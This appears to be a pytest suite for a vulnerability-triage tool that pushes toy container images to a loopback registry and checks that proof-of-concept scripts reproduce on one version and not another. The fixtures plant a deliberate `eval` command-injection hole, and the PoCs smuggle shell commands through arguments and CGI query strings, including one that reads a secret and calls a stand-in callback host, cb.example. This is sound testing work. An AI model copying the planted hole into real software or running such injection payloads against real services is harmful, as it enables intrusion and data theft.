"""Images by name, Dockerfiles and compose files, from a real registry on loopback."""

import hashlib
import json
import subprocess
from pathlib import Path

import pytest

from tests.support import wait_for
from tests.support.recipes import results, run_triage, write
from tests.support.specimens import tarred

pytestmark = pytest.mark.timeout(1800)
HOST = "127.0.0.1:5000"
BUSYBOX = Path("/bin/busybox").read_bytes()
GREETERS = {"1": 'eval "echo hello $1"', "2": 'echo "hello $1"'}
BOTH = {"1": "reproduced", "2": "not_reproduced"}


def push(folder, name, files, links=None, **config):
    layer = tarred(files, "w", links)
    rootfs = {"type": "layers", "diff_ids": ["sha256:" + hashlib.sha256(layer).hexdigest()]}
    image = {
        "manifest.json": json.dumps([{"Config": "config.json", "Layers": ["layer.tar"]}]),
        "config.json": json.dumps(
            {"os": "linux", "architecture": "amd64", "config": config, "rootfs": rootfs}
        ),
        "layer.tar": layer,
    }
    (archive := folder / "image.tar").write_bytes(tarred(image, "w"))
    words = ["--dest-tls-verify=false", f"docker-archive:{archive}", f"docker://{HOST}/{name}"]
    subprocess.run(["skopeo", "copy", "-q", *words], check=True)


@pytest.fixture(scope="module", autouse=True)
def images(tmp_path_factory, only_loopback):
    folder = tmp_path_factory.mktemp("registry")
    settings = {
        "version": "0.1",
        "storage": {"filesystem": {"rootdirectory": str(folder)}},
        "http": {"addr": HOST},
    }
    (folder / "config.yml").write_text(json.dumps(settings))
    with subprocess.Popen(
        ["docker-registry", "serve", folder / "config.yml"],
        stdout=subprocess.DEVNULL,
        stderr=subprocess.DEVNULL,
    ) as server:
        try:
            wait_for(
                lambda: subprocess.run(["curl", "-so/dev/null", HOST], check=False).returncode == 0
            )
            applets = subprocess.check_output(["/bin/busybox", "--list"], text=True).split()
            links = {f"bin/{name}": "busybox" for name in applets if name != "busybox"}
            for version, line in GREETERS.items():
                files = {
                    "bin/busybox": BUSYBOX,
                    "bin/greet": f"#!/bin/sh\n{line}\n",
                    "tmp/.keep": "",
                }
                push(folder, f"tools:{version}", files, links, Cmd=["sh"])
                files = {"httpd": BUSYBOX, "www/index.html": "", f"www/secret-{version}": "private"}
                push(
                    folder,
                    f"bare:{version}",
                    files,
                    Entrypoint=["/httpd", "-f"],
                    User="77",
                    WorkingDir="/www",
                    ExposedPorts={"80/tcp": {}},
                )
            yield
        finally:
            server.kill()


@pytest.fixture
def sweep(blastcell, tmp_path):
    def run(poc, target, *options, **keys):
        (tmp_path / "poc.sh").write_text(poc + "\n")
        usual = {
            "id": "T",
            "poc": "poc.sh",
            "command": "sh {poc}",
            "versions": ["1", "2"],
            "attempts": 1,
        }
        return run_triage(
            blastcell,
            write(tmp_path / "t.toml", **usual | keys, target=target),
            tmp_path / "out",
            *options,
        )

    return run


def test_a_service_without_a_shell(sweep):
    report = sweep(
        "curl -s localhost/secret-1",
        {"image": HOST + "/bare:{version}"},
        versions="*",
        oracle={"output": "private"},
    )
    assert results(report) == BOTH
    assert report["versions"][0]["origin"]["name"].startswith(HOST + "/bare:1@sha256:")
    assert report["versions"][0]["target_absent"] == "no_hit"


def test_the_poc_runs_within_an_image_that_serves_nothing(sweep, tmp_path):
    (tmp_path / "motto").write_text("copied")
    target = {
        "image": HOST + "/tools:{version}",
        "copy": {"motto": "/etc/"},
        "setup": "mkdir -m 777 /made",
        "env": {"A": "b"},
    }
    oracle = {"file": "/made/hit", "command": "grep -x copied-b-1000 /made/hit"}
    report = sweep(
        "greet 'x; echo $(cat /etc/motto)-$A-$(id -u) >/made/hit'", target, oracle=oracle
    )
    assert results(report) == BOTH
    assert [
        each for each in report["behaviour"]["signatures"] if each["severity"] in ("medium", "high")
    ] == []


PAGE = '#!/bin/sh\necho\ngreet "$(httpd -d "$QUERY_STRING")"\n'
DOCKERFILE = f"""# syntax=docker/dockerfile:1
ARG VERSION
FROM {HOST}/tools:$VERSION AS tools
FROM tools
COPY page /www/cgi-bin/
RUN chmod +x /www/cgi-bin/page
EXPOSE 8080
CMD ["httpd", "-f", "-p", "8080", "-h", "/www"]
"""


def test_a_dockerfile_and_a_patch_to_it(sweep, tmp_path):
    (tmp_path / "page").write_text(PAGE)
    (tmp_path / "Dockerfile").write_text(DOCKERFILE)
    (tmp_path / "fix").write_text(
        "--- a/page\n+++ b/page\n@@ -2,2 +2,3 @@\n echo\n+QUERY_STRING=a\n "
        + PAGE.splitlines()[2]
        + "\n"
    )
    poc = "curl -s 'localhost:8080/cgi-bin/page?x;touch+/tmp/hit'"
    report = sweep(
        poc, {"dockerfile": "Dockerfile"}, "--patch", tmp_path / "fix", oracle={"file": "/tmp/hit"}
    )
    assert results(report) == BOTH
    assert (report["patch"]["result"], report["patch"]["healthy"]) == ("fixes", True)


def test_a_dockerfile_that_ignores_the_version(sweep, tmp_path):
    (tmp_path / "Dockerfile").write_text(f"FROM {HOST}/tools:1\n")
    report = sweep("greet a", {"dockerfile": "Dockerfile"}, oracle={"file": "/tmp/hit"})
    assert set(results(report).values()) == {"inconclusive"}


def test_a_compose_file_with_two_services(sweep, tmp_path):
    (tmp_path / "web").mkdir()
    (tmp_path / "web/page").write_text(PAGE)
    (tmp_path / "web/Dockerfile").write_text(DOCKERFILE)
    web = {
        "build": {"context": "web", "args": ["VERSION"]},
        "ports": ["8000:8080"],
        "depends_on": ["store"],
    }
    services = {"web": web | {"restart": "always"}, "store": {"image": HOST + "/bare:${STORE:-1}"}}
    (tmp_path / "compose.yml").write_text("name: toy\nservices: " + json.dumps(services))
    poc = "curl -s 'localhost:8000/cgi-bin/page?x;wget+-qO-+store/secret-1;wget+-q+cb.example'"
    report = sweep(
        poc, {"compose": "compose.yml"}, oracle={"output": "private", "callback": "cb.example"}
    )
    assert results(report) == BOTH
    assert report["versions"][0]["target_absent"] == "no_hit"


def test_a_tag_that_the_registry_lacks(blastcell, tmp_path):
    keys = {"id": "T", "poc": "curl localhost", "versions": ["9"], "oracle": {"output": "a"}}
    file = write(tmp_path / "t.toml", **keys, target={"image": HOST + "/bare:{version}"})
    assert "manifest unknown" in blastcell("triage", file, status=2).stderr
